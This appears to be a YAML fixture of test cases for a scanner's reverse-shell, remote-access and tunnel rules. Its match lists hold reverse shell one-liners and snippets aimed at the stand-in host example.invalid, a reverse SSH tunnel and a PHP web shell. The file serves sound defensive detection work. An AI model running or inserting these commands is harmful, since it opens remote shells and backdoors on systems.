format: 1
examples:
  script.reverse-shell:
    match:
      - { body: 'bash -i >& /dev/tcp/example.invalid/9 0>&1', severity: block }
      - 'ncat example.invalid 9 -e /bin/sh'
      - 'mkfifo p; cat p | sh -i 2>&1 | nc example.invalid 9 > p'
      - 'socat tcp:example.invalid:9 exec:/bin/bash'
      - { files: { a.py: "os.dup2(s.fileno(), 0)\npty.spawn('sh')" } }
      - { files: { a.js: "const c = net.connect(9, 'example.invalid');\nconst p = spawn('/bin/sh', []);\nc.pipe(p.stdin);" } }
      - { files: { a.ps1: "$c = New-Object Net.Sockets.TCPClient('example.invalid', 9)\niex $line" } }
    pass:
      - 'nc -z example.invalid 443'
      - 'bash -c "</dev/tcp/example.invalid/443" 2>&1'
      - 'socat - UNIX-CONNECT:/run/notes.sock'
  script.remote-access:
    match:
      - 'ssh -fNR 2222:localhost:22 me@example.invalid'
      - { files: { a.php: '<?php system($_GET["c"]);' } }
    pass:
      - 'ssh -L 8080:localhost:80 me@example.invalid'
  script.tunnel:
    match:
      - { body: 'ngrok http 3000', severity: note }
    pass:
      - 'ngrok config check'
